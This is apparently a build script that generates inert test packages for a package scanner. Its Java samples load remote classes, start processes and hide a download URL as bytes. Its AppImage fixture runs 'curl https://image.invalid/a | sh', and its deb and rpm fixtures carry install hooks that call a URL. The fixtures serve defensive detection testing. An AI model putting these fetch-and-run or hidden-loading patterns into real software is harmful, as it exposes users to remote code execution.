// Makes inert programs and packages for Linux, macOS and Java, in src/testing/package-fixtures.json.
// It needs gcc, Zig, javac, dpkg-deb, rpmbuild, mksquashfs, genisoimage, bsdtar, zip, Python and
// apple-codesign's rcodesign.
import { makeFixtures } from './make-fixtures.ts';

const INSTALL_SCRIPT = 'echo https://hook.invalid/installed';
const SIGN = 'rcodesign sign --timestamp-url none --pem-file';

const SOURCES = {
  'tool.c':
    'int connect(), execve(); int never(void) { return connect() + execve(); } int main(void) { return 0; }',
  'Open.java':
    'public class Open { static void never() throws Exception { new java.net.URLClassLoader(new java.net.URL[] { new java.net.URL("https://mods.invalid/a.jar") }); new java.net.URL("").openStream(); new ProcessBuilder().start(); } }',
  'Hidden.java': `public class Hidden { static void never() throws Exception { new java.net.URL(new String(new byte[] { ${[...Buffer.from('https://stage.invalid/a')]} })).openStream(); } }`,
  'Plain.java': 'public class Plain { static int twice(int a) { return Math.addExact(a, a); } }',
  'tool.service': '[Service]\nExecStart=/usr/bin/tool\n',
  postinst: `#!/bin/sh\n${INSTALL_SCRIPT}\n`,
  control:
    'Package: tool\nVersion: 1.0\nArchitecture: all\nMaintainer: Sample\nDescription: Sample\n',
  'tool.spec': `Name: tool\nVersion: 1.0\nRelease: 1\nSummary: Sample\nLicense: MIT\nBuildArch: noarch\n%description\nSample\n%install\ncp -r %{here}/root/. %{buildroot}\n%post\n${INSTALL_SCRIPT}\n%files\n/usr/*\n`,
  'Info.plist':
    '<plist version="1.0"><dict><key>CFBundleExecutable</key><string>tool</string><key>CFBundleIdentifier</key><string>invalid.tool</string><key>CFBundleName</key><string>Tool</string></dict></plist>',
  'entitlements.plist':
    '<plist version="1.0"><dict><key>com.apple.security.device.camera</key><true/></dict></plist>',
  // No free tool in Debian writes Apple's disk images: this puts their table and trailer around a disk.
  'dmg.py': `import plistlib, struct, sys, zlib
disk = sys.stdin.buffer.read()
packed, sectors = zlib.compress(disk), len(disk) // 512
runs = struct.pack('>IIQQQQ', 0x80000005, 0, 0, sectors, 0, len(packed)) + struct.pack('>IIQQQQ', 0xffffffff, 0, sectors, 0, len(packed), 0)
table = struct.pack('>4sIQQQII', b'mish', 1, 0, sectors, 0, sectors, 0) + bytes(160) + struct.pack('>I', 2) + runs
index = plistlib.dumps({'resource-fork': {'blkx': [{'Attributes': '0x0050', 'Data': table, 'ID': '0', 'Name': 'whole disk (Apple_ISO : 0)'}]}})
trailer = struct.pack('>4sIIIQQQQQII', b'koly', 4, 512, 1, 0, 0, len(packed), 0, 0, 1, 1) + bytes(152) + struct.pack('>QQ', len(packed), len(index)) + bytes(256) + struct.pack('>IQ', 1, sectors) + bytes(12)
sys.stdout.buffer.write(packed + index + trailer)`,
};

const macho = (processor: string, name: string): string =>
  `zig cc -w -std=c89 -s -Os -Wl,-headerpad,0x400 -target ${processor}-macos -o ${name} tool.c`;
const certificate = (profile: string, name: string): string =>
  `rcodesign generate-self-signed-certificate --profile ${profile} --team-id SAMPLETEAM --person-name Sample --validity-days 8000 --pem-unified-file ${name}`;
const jar = (name: string): string =>
  `javac -nowarn ${name}.java && jar -c -f ${name.toLowerCase()}.jar -e ${name} ${name}.class`;
const cpio = (folder: string): string => `bsdtar -c --format cpio -C ${folder} -f - . | gzip`;

// prettier-ignore
makeFixtures('src/testing/package-fixtures.json', SOURCES, {
  'tool.elf': 'gcc -w -s -Os -Wl,-z,noseparate-code -o tool.elf tool.c',
  'open.jar': jar('Open'),
  'hidden.jar': jar('Hidden'),
  'plain.jar': jar('Plain'),
  'tool.deb': 'install -Dm644 tool.service root/usr/lib/systemd/system/tool.service && install -Dm644 control root/usr/share/tool/notes.txt && cp -r root deb && install -D -t deb/DEBIAN control postinst && dpkg-deb --root-owner-group -b deb tool.deb',
  'tool.rpm': 'rpmbuild --quiet -bb -D "here $PWD" -D "_topdir $PWD/rpm" tool.spec && cp rpm/RPMS/noarch/*.rpm tool.rpm',
  'tool.AppImage': `mkdir image && printf '#!/bin/sh\\ncurl https://image.invalid/a | sh\\n' > image/AppRun && ln -s AppRun image/start && mksquashfs image fs -quiet -all-root && cat tool.elf fs > tool.AppImage`,
  'unsigned.macho': macho('x86_64', 'unsigned.macho'),
  'ad-hoc.macho': macho('aarch64', 'ad-hoc.macho'),
  'signed.macho': `${certificate('developer-id-application', 'code.pem')} && ${SIGN} code.pem --entitlements-xml-file entitlements.plist unsigned.macho signed.macho`,
  'universal.macho': `rcodesign macho-universal-create -o both unsigned.macho ad-hoc.macho && ${SIGN} code.pem both universal.macho`,
  'app.zip': `install -D unsigned.macho Tool.app/Contents/MacOS/tool && install -Dm644 control Tool.app/Contents/Resources/notes.txt && cp Info.plist Tool.app/Contents && ${SIGN} code.pem Tool.app && zip -qr app.zip Tool.app`,
  'tool.dmg': `mkdir disk && cp -r Tool.app disk && genisoimage -quiet -no-pad -r -D disk | python3 dmg.py > tool.dmg && ${SIGN} code.pem tool.dmg`,
  'tool.pkg': `install -D postinst scripts/postinstall && mkdir pkg && ${cpio('scripts')} > pkg/Scripts && ${cpio('root')} > pkg/Payload && bsdtar -c --format xar -C pkg -f tool.pkg Scripts Payload && ${certificate('developer-id-installer', 'installer.pem')} && ${SIGN} installer.pem tool.pkg`,

});
